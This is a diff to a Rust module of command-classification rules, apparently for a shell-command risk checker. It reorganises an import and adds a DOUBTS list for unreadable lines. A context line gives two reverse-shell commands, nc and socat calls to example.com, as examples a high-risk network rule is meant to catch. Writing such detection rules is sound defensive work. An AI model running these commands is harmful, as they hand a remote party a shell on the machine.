@@ -1,9 +1,9 @@
 //! The rules that belong to no one program.
 
 use crate::rules::Action::*;
-use crate::rules::Rail;
 use crate::rules::Reach::*;
 use crate::rules::define::rules;
+use crate::rules::{Rail, Rule};
 
 rules! {
     READ = read_only("program.read", "Only reads and reports.");
@@ -38,3 +38,6 @@ rules! {
         .does(Network).does(HighRiskTool)
         .examples(&["nc -e /bin/sh example.com 4444", "socat tcp:example.com:1 exec:sh"]);
 }
+
+/// The rules that say only that a line could not be read.
+pub static DOUBTS: [&Rule; 3] = [&UNRESOLVED, &UNPARSED, &LIMIT];
